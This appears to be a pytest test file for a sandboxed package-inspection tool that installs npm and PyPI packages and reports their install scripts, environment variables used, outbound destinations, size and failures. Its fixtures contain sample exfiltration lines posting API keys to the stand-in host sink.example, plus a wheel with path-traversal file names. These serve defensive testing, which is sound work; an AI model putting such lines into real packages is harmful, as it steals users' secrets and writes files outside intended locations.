import os

import fetch
import pytest
import store
import uv_client
from agent_files import write_files
from python_packages import publish_wheel

SOURCE = "post('https://sink.example', env.API_KEY)"


@pytest.fixture
def npm_job(job, fake_pnpm):
    manifest = {"name": "demo", "version": "1.0", "scripts": {"install": "make"}}
    write_files(fake_pnpm, {"demo/package.json": manifest, "demo/index.js": SOURCE})
    return {**job, "ecosystem": "npm"}


def test_the_answer_for_an_npm_package_covers_only_its_own_code(npm_job, tree, fake_pnpm):
    write_files(fake_pnpm, {"lib/index.js": "post('https://lib.example', env.LIB_KEY)"})
    write_files(tree, {"left-over": ""})
    installed = fetch.main(npm_job)["installed"]
    assert installed["env_in_source"] == ["API_KEY"]
    assert installed["own_code"] == {
        "install_scripts": {"install": "make"},
        "truncated": False,
        "destinations": {"sink.example": "recipient"},
        "overflow": {},
    }
    assert (tree / "placeholder.json").read_text() == "{}\n"
    assert not (tree / "left-over").exists()


def test_a_pypi_install_records_what_uv_wrote_as_growth(job, index):
    publish_wheel(index, "demo", files={"demo.py": SOURCE, "data": bytes(1 << 20)})
    installed = fetch.main(job)["installed"]
    assert installed["own_code"]["destinations"] == {"sink.example": "recipient"}
    assert 1 << 20 <= int(store.GROWTH.read_text()) < 4 << 20


def test_a_failed_install_answers_with_the_clients_log(job, index):
    assert "demo was not found in the package registry" in fetch.main(job)["failed"]["log"]


def test_a_wheel_that_names_a_path_outside_itself_writes_nothing_there(job, index, tmp_path):
    # From both uv's cache and site-packages, these stay inside the test's own folder.
    publish_wheel(index, "demo", files={"../../escaped": "x", f"{tmp_path}/escaped": "x"})
    fetch.main(job)
    assert any(path.endswith(".whl") for _, path, _ in index.requests)
    assert list(tmp_path.rglob("escaped")) == []


def test_linked_files_count_towards_the_size_limit(npm_job, fake_pnpm, monkeypatch):
    write_files(fake_pnpm, {"demo/big": os.urandom(1 << 20)})
    link = ["sh", "-c", 'cp -al "$0" node_modules', str(fake_pnpm)]
    monkeypatch.setattr("npm_install.PNPM", link)
    assert list(fetch.main({**npm_job, "max_bytes": 2 << 20})) == ["installed"]
    assert fetch.main({**npm_job, "max_bytes": 1 << 19}) == {"too_large": None}


def test_damaged_metadata_is_the_packages_failure(job, tree, tmp_path, monkeypatch):
    record = f"lib/python{job['python']}/site-packages/demo-1.0.dist-info/RECORD"
    script = f"#!/bin/sh\ncp -R {tmp_path}/prepared {tree}/venv"
    [uv, _] = write_files(tmp_path, {"uv": script, f"prepared/{record}": "x" * 200_000})
    uv.chmod(0o755)
    monkeypatch.setattr(uv_client, "UV", str(uv))
    assert fetch.main(job)["failed"]["log"].startswith(
        "error: its metadata cannot be read: field larger"
    )
